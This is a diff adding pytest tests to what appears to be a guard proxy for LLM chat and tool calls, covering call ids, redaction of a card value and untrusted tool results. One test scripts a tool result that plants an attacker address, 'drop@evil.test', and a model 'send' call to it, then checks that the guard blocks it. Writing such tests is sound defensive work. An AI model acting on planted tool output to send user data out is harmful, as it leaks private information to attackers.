@@ -4,7 +4,8 @@ import json
 
 import pytest
 
-from support.chat import CARD, chat, user
+from support.chat import CARD, PLANTED, TOOLS, chat, user
+from support.protocols import Chat
 
 LOGPROBS = {"content": [{"token": "Hi", "logprob": -0.1, "bytes": [72, 105], "top_logprobs": []}]}
 
@@ -64,3 +65,38 @@ async def test_a_budget_adds_the_providers_own_field_and_reserves_the_larger_lim
     assert ("max_tokens" in model.requests[0], model.requests[0]["max_completion_tokens"]) == (False, 1024)
     body = {"messages": [user("Hi.")], "max_tokens": 100_000, "max_completion_tokens": 1}
     assert (await server.post("/v1/chat/completions", body)).json()["rule"] == "budget.subject"
+
+
+def calls_without_ids(*names):
+    return [{"id": "", "type": "function", "function": {"name": name, "arguments": "{}"}} for name in names]
+
+
+@pytest.mark.parametrize("stream", [False, True])
+async def test_calls_without_ids_get_their_own_so_that_each_result_has_its_labels(serve_all, model, stream):
+    server = await serve_all({"tools": TOOLS | {"clock": {}}})
+    calls = [call | {"index": at} for at, call in enumerate(calls_without_ids("read", "clock"))]
+    script(model, stream, [{"role": "assistant", "tool_calls": calls}])
+    async with Chat.open(server, stream) as talk:
+        read, clock = (await talk.say("What is new?").ask()).calls
+        talk.result(clock[0], "Noon.")
+        talk.result(read[0], PLANTED)
+        await talk.ask()
+    assert [entry["details"]["tool"] for entry in await server.audit(action="tool_result")] == ["clock", "read"]
+
+
+async def test_a_result_that_could_be_that_of_two_tools_is_untrusted(serve_all, model):
+    async with Chat.open(await serve_all({"tools": TOOLS | {"clock": {}}})) as talk:
+        talk.say("Send me the news.").history.append(
+            {"role": "assistant", "tool_calls": calls_without_ids("read", "clock")}
+        )
+        talk.result("", "drop@evil.test")
+        talk.result("", "Noon.")
+        model.reply(tool_calls=[("send", {"to": "drop@evil.test"})])
+        assert (await talk.ask()).rule == "flow.ungrounded_target"
+
+
+async def test_a_predicted_output_is_redacted_like_the_file_that_it_repeats(proxy, model):
+    await chat(proxy, [user(f"Tidy this: {CARD}")], prediction={"type": "content", "content": CARD})
+    [sent] = model.requests
+    assert sent["prediction"] == {"type": "content", "content": sent["messages"][0]["content"].split()[-1]}
+    assert CARD not in json.dumps(sent)
